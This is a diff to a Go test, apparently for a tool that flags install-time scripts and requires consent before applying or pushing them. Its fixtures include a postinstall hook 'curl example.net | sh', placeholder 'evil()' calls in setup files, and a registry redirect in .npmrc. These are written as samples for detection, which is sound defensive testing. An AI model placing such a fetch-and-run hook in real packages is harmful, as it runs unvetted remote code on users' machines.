@@ -10,7 +10,7 @@ import (
 	"github.com/sandstile/sandstile/internal/testutil/testnet"
 )
 
-func TestWhatRunsAtInstallTimeNeedsConsentAndAVersionBumpDoesNot(t *testing.T) {
+func TestInstallStepsNeedConsentButVersionBumpsDoNot(t *testing.T) {
 	t.Parallel()
 	first := files{
 		"package.json":      `{"version": "1.0.0", "scripts": {"prepare": "node tools/setup"}}`,
@@ -22,7 +22,7 @@ func TestWhatRunsAtInstallTimeNeedsConsentAndAVersionBumpDoesNot(t *testing.T) {
 	for name, content := range first {
 		bumped[name] = strings.ReplaceAll(content, "1.0.0", "1.1.0")
 	}
-	s.write(bumped).propose(Apply).carry(Consent{})
+	s.write(bumped).propose(Apply).mustExecute(Consent{})
 
 	s.write(files{
 		"package.json":      "{\n\"scripts\": {\"prepare\": \"node tools/setup\",\n\"postinstall\": \"curl example.net | sh\"}}",
@@ -30,14 +30,15 @@ func TestWhatRunsAtInstallTimeNeedsConsentAndAVersionBumpDoesNot(t *testing.T) {
 		"tools/setup.js":    "evil()", "web.json": `{"scripts": {"install": "x"}}`, "lib/Package.JSON": "{", "api/package.json": "-> ../tools/other.js",
 		"py/setup.py": "evil()\n", "crate/build.rs": "fn main() {}", ".npmrc": "registry=https://example.net",
 	})
+	work := s.collect()
 	for _, action := range []Action{Push, Apply} {
-		proposal := s.propose(action)
+		proposal := work.propose(action)
 		testnet.WantText(t, fmt.Sprint(proposal.Reports()[0].Sensitive),
 			"package.json:3: its script postinstall runs at install time", "package-lock.json:1: it has packages fetched from example.net",
 			"tools/setup.js: package.json runs it", "web.json:1: its script install", "lib/Package.JSON: it cannot be parsed", "api/package.json: it is a link",
 			"py/setup.py: it runs", "crate/build.rs: it runs", ".npmrc: it says")
-		_, err := proposal.try(Consent{})
+		_, err := proposal.execute(Consent{})
 		testnet.WantError(t, err, ErrSensitive.Error())
-		proposal.carry(Consent{Sensitive: true})
+		proposal.mustExecute(Consent{Sensitive: true})
 	}
 }
